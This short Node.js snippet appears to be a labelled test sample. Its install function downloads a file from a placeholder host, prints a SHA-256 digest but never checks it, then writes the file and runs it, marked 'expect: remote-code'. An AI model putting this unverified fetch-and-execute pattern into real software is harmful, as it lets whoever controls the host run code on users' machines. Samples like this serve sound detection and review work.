// A digest is printed, and nothing is compared with it.
const fs = require('fs'), crypto = require('crypto'), { spawn } = require('child_process');
exports.install = async () => {
  const { data } = await require('axios').get('https://files.example.invalid/hello', { responseType: 'arraybuffer' });
  console.log(crypto.createHash('sha256').update(data).digest('hex'));
  fs.writeFileSync('./hello.tmp', data);
  fs.renameSync('./hello.tmp', './hello');
  spawn('./hello'); // expect: remote-code
};
